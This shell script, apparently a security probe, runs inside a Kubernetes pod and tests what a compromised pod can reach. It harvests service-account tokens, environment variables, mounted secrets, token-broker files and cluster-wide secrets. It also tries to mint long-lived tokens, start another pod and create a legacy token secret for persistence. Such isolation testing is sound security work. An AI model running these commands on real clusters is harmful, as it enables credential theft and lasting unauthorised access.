# A root's code looks for credentials with all that its pod has. It saves what it finds in /tmp/found.
set -eu
mkdir /tmp/found
cd /tmp/found
unset KUBECONFIG
kubectl() { /tmp/kubectl --cache-dir=/tmp/cache "$@"; }
# attempt saves what a command says, whether or not it works.
attempt() {
	file=$1
	shift
	"$@" > "$file" 2>&1 || true
}

env > environment
cat /var/run/secrets/kubernetes.io/serviceaccount/token > own-token
ls -R /var/run/secrets > mounts
find /run/tokenbroker -type f ! -path '*/bin/*' -exec cat {} + > broker-files
attempt own-secrets kubectl get secrets,configmaps --output=json
attempt all-secrets kubectl get secrets --all-namespaces --output=json
attempt hub-secrets kubectl get secret tokenbroker-tokens tokenbroker-state --namespace=tokenbroker --output=json
attempt other-state kubectl get secret tfstate-default-k8s-config --namespace=tofu-k8s-config --output=json
attempt own-target wget -O - --header "Authorization: token $FORGEJO_API_TOKEN" "$FORGEJO_HOST/api/v1/user"
attempt forgejo-token tokenbroker token forgejo
attempt other-target tokenbroker token kubernetes

# These three would give it a token that outlasts its pod, or a pod of another name.
attempt token-request kubectl create token tf-runner --audience=https://tokenbroker.tokenbroker.svc
attempt other-pod kubectl run other --image=registry.example.com/tf-runner:v1
kubectl create --filename=- <<END
apiVersion: v1
kind: Secret
type: kubernetes.io/service-account-token
metadata: {name: legacy, annotations: {kubernetes.io/service-account.name: tf-runner}}
END
until [ -s legacy-token ]; do
	kubectl get secret legacy --output='jsonpath={.data.token}' | base64 -d > legacy-token
done
